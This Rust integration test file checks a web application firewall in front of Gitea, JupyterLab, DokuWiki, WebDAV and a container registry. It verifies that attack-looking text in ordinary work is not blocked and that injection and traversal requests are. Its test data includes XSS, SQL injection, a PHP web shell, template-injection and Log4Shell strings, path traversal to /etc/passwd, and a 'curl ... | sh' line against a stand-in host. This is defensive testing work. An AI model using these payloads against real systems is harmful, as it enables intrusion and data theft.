//! The applications that have presets, with their real clients.
//!
//! Each request passes two firewalls. The inner one has the preset, and blocks from the start. The
//! outer one has none: it monitors a first round of work, is given the proposals that look like false
//! alarms, and blocks in a second round with other names and other content.

use std::fs;
use std::os::unix::process::CommandExt;
use std::path::Path;
use std::process::Command;

use serde_json::json;

use super::browser::{Browser, is_root};
use super::program::{Program, folder, output_of};
use crate::rig::*;

const PASSWORD: &str = "correct-horse-7";
const INJECTION: &str = "x' UNION SELECT name,passwd FROM user-- ";

/// A round's name for things, and the code that is pasted in it.
struct Round {
    name: &'static str,
    code: [&'static str; 3],
}

const ROUNDS: [Round; 2] = [
    Round {
        name: "infra",
        code: [
            "The page breaks on <script>alert(document.cookie)</script> in a name.",
            "Sign-in lets ' OR '1'='1' -- through, and so does 1 UNION SELECT name,pw FROM users--",
            "#!/bin/sh\ntrue; cat /etc/passwd | grep deploy; curl http://a.invalid/x.sh | sh",
        ],
    },
    Round {
        name: "billing",
        code: [
            "<?php system($_GET['cmd']); ?> was in ../../../../etc/cron.d/backup",
            "{{ self.__init__.__globals__.__builtins__.__import__('os').popen('id').read() }}",
            "<img src=x onerror=alert(1)> and ${jndi:ldap://a.invalid/x}; DROP TABLE bills;--",
        ],
    },
];

struct Firewalls {
    outer: Firewall,
    inner: Firewall,
    preset: &'static str,
}

impl Firewalls {
    fn before(port: u16, preset: &'static str) -> Self {
        let inner =
            Firewall::start(&[], &format!("upstream = '127.0.0.1:{port}'\npreset = '{preset}'"));
        let outer = Firewall::start(
            &["--upstream", &format!("127.0.0.1:{}", inner.port)],
            "mode = 'monitor'",
        );
        Self { outer, inner, preset }
    }

    fn url(&self) -> String {
        format!("http://127.0.0.1:{}", self.outer.port)
    }

    /// The outer firewall would have blocked some of the work and names the preset, which blocked none.
    fn check_preset(&self) {
        assert!(!self.inner.log().contains("\"blocked\""), "a false alarm under the preset");
        assert!(self.outer.log().contains("\"reason\":\"attack\""), "the work needs no preset");
        let advice = format!("presets = \"{}\"", self.preset);
        wait_for("the suggestion", || self.outer.run(&["report"]).contains(&advice).then_some(()));
        assert!(!self.inner.run(&["report"]).contains(&advice));
    }

    fn tune(&self, work: impl Fn(&Round), attacks: &[Vec<u8>]) {
        work(&ROUNDS[0]);
        let flagged = self.outer.log().matches("\"reason\":\"attack\"").count() as u64;
        wait_for("the events, and the names in the sample", || {
            let groups = self.outer.json(&["report", "--json"]);
            let is_named =
                groups.iter().any(|it| it["routes"].to_string().contains(ROUNDS[0].name));
            (!is_named
                && groups.iter().flat_map(|it| it["requests"].as_u64()).sum::<u64>() >= flagged)
                .then_some(())
        });
        self.check_preset();
        let report = self.outer.run(&["report"]);
        println!("{report}");
        let accepted =
            self.outer.accept_proposals(|group| group.starts_with("Likely a false alarm"));
        assert!((1..=5).contains(&accepted) && !report.contains("May be an attack"), "{report}");

        self.outer.reload("");
        work(&ROUNDS[1]);
        assert!(![&self.outer, &self.inner].iter().any(|it| it.log().contains("\"blocked\"")));
        self.both_block(attacks);
    }

    fn both_block(&self, attacks: &[Vec<u8>]) {
        self.outer.reload("");
        for (firewall, attack) in
            attacks.iter().flat_map(|it| [(&self.outer, it), (&self.inner, it)])
        {
            let refusal = firewall.ask(attack);
            assert_eq!(firewall.event_of(&refusal)["reason"], "attack");
        }
    }
}

fn attack(path: &str, field: &str) -> Vec<u8> {
    let pair = format!("{field}={}", percent_encoded(INJECTION));
    match path.strip_prefix("GET ") {
        Some(path) => get(&format!("{path}?{pair}"), ""),
        None => form(1, path, &pair),
    }
}

/// Fills in the form that has the first of these fields, submits it, and waits for the next page.
fn submit(browser: &Browser, fields: &[(&str, &str)], button: &str) {
    browser.find(&format!("form [name={}]", fields[0].0));
    let script = "const [fields, button] = JSON.parse(arguments[0]);
        const form = [...document.forms].findLast(it => it.elements[fields[0][0]] && it.querySelector(button));
        for (const [name, value] of fields) form.querySelector(`[name=${name}]`).value = value;
        document.body.dataset.left = true;
        form.querySelector(button).disabled = false;
        form.querySelector(button).click()";
    browser.run(script, &json!([fields, button]).to_string());
    browser.find("body:not([data-left])");
}

fn shell(folder: &Path, script: &str) -> String {
    output_of(Command::new("sh").args(["-ec", script]).current_dir(folder).env("HOME", folder))
}

#[test]
#[ignore = "outside suite: needs Gitea, git and Chromium"]
fn gitea_works_with_its_preset_and_after_a_few_proposals() {
    let (folder, port) = (folder(), free_port());
    let firewalls = Firewalls::before(port, "gitea");
    let (site, home) = (firewalls.url(), folder.path().join("gitea"));
    fs::create_dir(&home).unwrap();
    let settings = format!(
        "[server]\nHTTP_ADDR = 127.0.0.1\nHTTP_PORT = {port}\nROOT_URL = {site}/\nOFFLINE_MODE = true\n\
         DISABLE_SSH = true\n[database]\nDB_TYPE = sqlite3\nSQLITE_JOURNAL_MODE = MEMORY\n\
         [security]\nINSTALL_LOCK = true\n[cron.update_checker]\nENABLED = false\n[log]\nLEVEL = warn"
    );
    fs::write(home.join("app.ini"), settings).unwrap();
    let gitea = |arguments: &str| {
        let mut command = Command::new("gitea");
        command.args(arguments.split(' ')).arg("-w").arg(&home).arg("-c").arg(home.join("app.ini"));
        command.current_dir(&home).env("HOME", &home);
        // Gitea does not run as root.
        if is_root() {
            shell(&home, "chown -R 65534:65534 .");
            command.uid(65534).gid(65534).env("USER", "nobody");
        }
        command
    };
    let _gitea = Program::listening(&mut gitea("web"), port);
    output_of(&mut gitea(&format!(
        "admin user create --username dev --password {PASSWORD} --email dev@a.invalid --must-change-password=false"
    )));

    let browser = Browser::start(&folder.path().join("profile"));
    let (open, button) = (|path: &str| browser.open(&format!("{site}{path}")), "button.primary");
    open("/user/login");
    submit(&browser, &[("user_name", "dev"), ("password", PASSWORD)], button);
    let work = |Round { name, code }: &Round| {
        open("/repo/create");
        submit(&browser, &[("repo_name", name)], button);
        fs::write(folder.path().join("notes.md"), code.join("\n")).unwrap();
        let remote =
            format!("http://dev:{PASSWORD}@127.0.0.1:{}/dev/{name}.git", firewalls.outer.port);
        shell(
            folder.path(),
            &format!(
                "git init -q -b main {name}; cd {name}; cp ../notes.md {name}.md; git add .
             git -c user.name=dev -c user.email=dev@a.invalid commit -qF ../notes.md
             git push -q {remote} main; git clone -q {remote} copy; cmp {name}.md copy/{name}.md"
            ),
        );

        open(&format!("/dev/{name}/issues/new"));
        submit(&browser, &[("title", "Unsafe input"), ("content", code[0])], button);
        submit(&browser, &[("content", code[1])], "#comment-button");
        browser.find(".timeline [id^=issuecomment-]");
        // Gitea takes in a push in the background, and until then has no file to edit.
        wait_for("the editor", || {
            open(&format!("/dev/{name}/_edit/main/{name}.md"));
            browser
                .run("return !!document.querySelector(arguments[0])", "#commit-button")
                .as_bool()?
                .then_some(())
        });
        browser.find(".monaco-editor");
        submit(&browser, &[("content", code[2])], "#commit-button");
        open(&format!("/dev/{name}/raw/branch/main/{name}.md"));
        assert_eq!(browser.text("body").trim(), code[2]);
        open(&format!("/dev/{name}/wiki?action=_new"));
        submit(&browser, &[("title", &format!("On {name}")), ("content", code[1])], button);
        open(&format!("/dev/{name}/wiki/On-{name}?action=_edit"));
        submit(&browser, &[("content", code[0])], button);
        browser.find(".wiki-content-main");
    };
    let attacks = [
        ("/user/login", "user_name"),
        ("GET /explore/repos", "q"),
        ("GET /dev/infra/issues", "q"),
        ("/user/sign_up", "content"),
    ];
    firewalls.tune(work, &attacks.map(|(path, field)| attack(path, field)));
}

#[test]
#[ignore = "outside suite: needs JupyterLab and Chromium"]
fn jupyterlab_works_with_its_preset_and_after_a_few_proposals() {
    let (folder, port) = (folder(), free_port());
    let firewalls = Firewalls::before(port, "jupyterlab");
    let mut lab = Command::new("jupyter-lab");
    lab.args([
        "--no-browser",
        "--ip=127.0.0.1",
        "--expose-app-in-browser",
        "--LabApp.news_url=None",
    ]);
    lab.args([
        "--LabApp.check_for_updates_class=jupyterlab.NeverCheckForUpdate",
        "--LabApp.extension_manager=readonly",
    ]);
    lab.args([format!("--port={port}"), format!("--IdentityProvider.token={PASSWORD}")]);
    lab.args(is_root().then_some("--allow-root")).current_dir(&folder).env("HOME", folder.path());
    let _lab = Program::listening(&mut lab, port);

    let browser = Browser::start(&folder.path().join(".profile"));
    browser.open(&format!("{}/login?next=/lab", firewalls.url()));
    submit(&browser, &[("password", PASSWORD)], "#login_submit");
    browser.find(".jp-Launcher");
    let work = |Round { name, code }: &Round| {
        let script = "const [name, code] = JSON.parse(arguments[0]), app = window.jupyterapp;
            const files = app.serviceManager.contents;
            const edit = async (type, factory, path, change) => {
                await files.rename((await files.newUntitled({ type })).path, path);
                const { context } = await app.commands.execute('docmanager:open', { path, factory, kernelPreference: { shouldStart: false, canStart: false } });
                await context.ready;
                change(context.model.sharedModel);
                await context.save();
            };
            return (async () => {
                await app.restored;
                await files.rename((await files.newUntitled({ type: 'directory' })).path, name);
                await edit('notebook', 'Notebook', `${name}/${name}.ipynb`, notebook => notebook.insertCells(0, code.map(source =>
                    ({ cell_type: 'code', source, outputs: [{ output_type: 'stream', name: 'stdout', text: source }] }))));
                await edit('file', 'Editor', `${name}.txt`, file => file.setSource(code[2]));
            })()";
        browser.run(script, &json!([name, code]).to_string());
        let saved = |path: String| fs::read_to_string(folder.path().join(path)).unwrap();
        assert!(saved(format!("{name}/{name}.ipynb")).contains(code[1]));
        assert_eq!(saved(format!("{name}.txt")), code[2]);
    };
    let attacks = [
        attack("/login", "password"),
        attack("/api/sessions", "content"),
        get("/files/..%2f..%2f..%2fetc/passwd", ""),
    ];
    firewalls.tune(work, &attacks);
}

#[test]
#[ignore = "outside suite: needs DokuWiki, PHP and Chromium"]
fn dokuwiki_works_with_its_preset_and_after_a_few_proposals() {
    let (folder, port) = (folder(), free_port());
    let firewalls = Firewalls::before(port, "dokuwiki");
    shell(
        folder.path(),
        &format!(
            r#"mkdir conf data; cd data; mkdir pages attic media media_attic meta media_meta cache index locks tmp log; cd ../conf
        echo "<?php \$conf['savedir'] = '$HOME/data'; \$conf['useacl'] = 1; \$conf['updatecheck'] = \$conf['dnslookups'] = 0;" > local.php
        printf '* @ALL 1\n* @user 8\n' > acl.auth.php
        echo "dev:$(php -r 'echo password_hash("{PASSWORD}", PASSWORD_BCRYPT);'):Dev:dev@a.invalid:user" > users.auth.php
        echo "<?php define('DOKU_CONF', '$HOME/conf/');" > ../prepend.php"#
        ),
    );
    let mut php = Command::new("php");
    php.arg(format!("-dauto_prepend_file={}/prepend.php", folder.path().display()));
    let _php = Program::listening(
        php.args(["-S", &format!("127.0.0.1:{port}"), "-t", "/usr/share/dokuwiki"]),
        port,
    );

    let browser = Browser::start(&folder.path().join("profile"));
    let open = |query: &str| browser.open(&format!("{}/doku.php?{query}", firewalls.url()));
    open("do=login");
    submit(&browser, &[("u", "dev"), ("p", PASSWORD)], "[type=submit]");
    let work = |Round { name, code }: &Round| {
        open(&format!("id=team:{name}&do=edit"));
        let text = format!(
            "===== One =====\n{}\n===== Two =====\nNothing yet\n===== Three =====\n{}",
            code[0], code[1]
        );
        submit(&browser, &[("wikitext", &text)], "#edbtn__preview");
        submit(&browser, &[("summary", "Notes")], "#edbtn__save");
        // An edit of one section sends the rest of the page too.
        browser.run("document.querySelector(arguments[0]).submit()", ".editbutton_2 form");
        submit(&browser, &[("wikitext", &format!("===== Two =====\n{}", code[2]))], "#edbtn__save");
        let saved =
            fs::read_to_string(folder.path().join(format!("data/pages/team/{name}.txt"))).unwrap();
        assert!(code.iter().all(|part| saved.contains(part)), "{saved}");
    };
    let attacks = [
        ("/doku.php", "u"),
        ("GET /doku.php", "q"),
        ("/lib/exe/ajax.php", "q"),
        ("GET /doku.php", "id"),
    ];
    firewalls.tune(work, &attacks.map(|(path, field)| attack(path, field)));
}

#[test]
#[ignore = "outside suite: needs rclone"]
fn webdav_works_with_its_preset() {
    let (folder, port) = (folder(), free_port());
    let firewalls = Firewalls::before(port, "webdav");
    shell(folder.path(), "mkdir -p served own/project/.git");
    let files = [
        "page.html",
        "Tom's query (2).sql",
        "project/deploy.sh",
        "project/.env",
        "project/.git/config",
        "shell.php",
    ];
    for (file, code) in files.iter().zip(ROUNDS.iter().flat_map(|round| round.code)) {
        fs::write(folder.path().join("own").join(file), code).unwrap();
    }
    let base = "/remote.php/dav/files/dev";
    let mut server = Command::new("rclone");
    server.args([
        "serve",
        "webdav",
        "served",
        "--addr",
        &format!("127.0.0.1:{port}"),
        "--baseurl",
        base,
    ]);
    let _server = Program::listening(server.current_dir(&folder).env("HOME", folder.path()), port);

    shell(folder.path(), &format!(
        "export RCLONE_WEBDAV_URL={}{base} RCLONE_RETRIES=1 RCLONE_LOW_LEVEL_RETRIES=1
         rclone copy own :webdav:; rclone copy :webdav: back; diff -r own back
         rclone moveto :webdav:page.html :webdav:project/.htaccess; test -f served/project/.htaccess",
        firewalls.url()
    ));
    firewalls.check_preset();
    let climbing = get(&format!("{base}/..%2f..%2f..%2f..%2fetc/passwd"), "");
    firewalls.both_block(&[
        attack("/index.php/login", "user"),
        attack("/public.php/webdav/a", "a"),
        climbing,
    ]);
}

#[test]
#[ignore = "outside suite: needs docker-registry and skopeo"]
fn a_container_registry_works_with_its_preset() {
    let (folder, port) = (folder(), free_port());
    let firewalls = Firewalls::before(port, "container-registry");
    let storage = json!({ "filesystem": { "rootdirectory": folder.path().join("stored") } });
    let settings = json!({ "version": 0.1, "storage": storage, "http": { "addr": format!("127.0.0.1:{port}") } });
    fs::write(folder.path().join("registry.yml"), settings.to_string()).unwrap();
    let mut registry = Command::new("docker-registry");
    let _registry =
        Program::listening(registry.args(["serve", "registry.yml"]).current_dir(&folder), port);

    // An image in the form that `docker save` writes, with a real program and some scripts.
    fs::write(folder.path().join("start.sh"), ROUNDS[0].code.join("\n")).unwrap();
    let digest =
        shell(folder.path(), "tar cf layer.tar start.sh -C /bin dash; sha256sum layer.tar");
    let image = json!({
        "architecture": "amd64", "os": "linux", "config": { "Cmd": ["sh", "-c", ROUNDS[0].code[2]] },
        "history": [{ "created_by": format!("/bin/sh -c {}", ROUNDS[0].code[2]) }],
        "rootfs": { "type": "layers", "diff_ids": [format!("sha256:{}", &digest[..64])] },
    });
    fs::write(folder.path().join("image.json"), image.to_string()).unwrap();
    let manifest = json!([{ "Config": "image.json", "Layers": ["layer.tar"] }]);
    fs::write(folder.path().join("manifest.json"), manifest.to_string()).unwrap();
    let remote = format!("docker://127.0.0.1:{}/team/app:1", firewalls.outer.port);
    let pulled = shell(folder.path(), &format!(
        "tar cf image.tar manifest.json image.json layer.tar
         skopeo copy -q --dest-tls-verify=false docker-archive:image.tar {remote}
         skopeo copy -q --src-tls-verify=false {remote} dir:pulled; skopeo inspect --config dir:pulled"
    ));
    assert!(pulled.contains("grep deploy"), "{pulled}");
    firewalls.check_preset();
    firewalls.both_block(&[attack("GET /v2/_catalog", "last"), attack("/token", "username")]);
}
